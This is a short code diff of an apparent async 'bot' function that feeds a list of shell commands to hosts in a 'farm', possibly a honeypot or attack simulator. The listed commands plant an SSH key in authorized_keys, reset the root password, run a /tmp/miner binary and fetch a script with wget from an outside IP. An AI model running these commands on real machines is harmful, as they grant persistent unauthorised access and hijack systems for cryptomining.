@@ -36,7 +36,7 @@ async def bot(farm):
                 await file.read()
         for line in (
             f"echo '{public}' >> .ssh/authorized_keys; echo root:changed | chpasswd",
-            "mysql -e 'select 1'; curl -s localhost/health; systemd-run --wait true",
+            "mysql -e 'select 1'; curl -s localhost/health",
             "chmod +x /tmp/miner; /tmp/miner",
             "systemd-run --service-type=oneshot /tmp/miner",
             "wget 'http://203.0.113.9/x.sh?a=1;=2+3'",
